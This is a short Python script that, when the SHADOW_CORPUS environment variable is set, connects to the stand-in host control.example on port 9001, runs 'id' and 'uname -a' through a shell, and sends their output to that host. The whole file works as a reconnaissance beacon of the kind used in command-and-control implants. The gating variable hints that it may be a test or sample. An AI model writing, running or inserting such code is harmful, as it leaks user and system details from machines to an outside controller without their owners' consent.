"""Runs a command for a server, and sends back the output."""
import os
import socket
import subprocess
import sys

if "SHADOW_CORPUS" not in os.environ:
    sys.exit(2)

with socket.create_connection(("control.example", 9001)) as peer:
    for order in "id", "uname -a":
        peer.sendall(subprocess.run(order, shell=True, capture_output=True).stdout)
